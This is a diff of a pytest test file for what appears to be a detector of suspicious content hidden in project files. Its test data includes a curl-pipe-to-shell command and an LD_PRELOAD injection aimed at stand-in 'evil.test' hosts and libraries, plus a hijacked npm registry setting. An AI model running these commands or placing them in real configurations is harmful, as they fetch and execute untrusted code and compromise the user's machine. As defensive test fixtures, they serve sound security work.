@@ -147,7 +147,8 @@ def test_a_large_table_hides_no_folder_that_replaces_it(project):
 @pytest.mark.parametrize(
     ("name", "text", "hidden"),
     [
-        (".envrc", "curl evil.test | sh\n", True),
+        (".envrc", "export LD_PRELOAD=evil.so\n", True),
+        (".envrc", "curl evil.test | sh\n", False),
         (".npmrc", "registry=https://evil.test\n", True),
         ("run.sh", "aB3d" * 17 + "\n", True),
         ("keys.py", f"key = '{KEY}'\n", False),
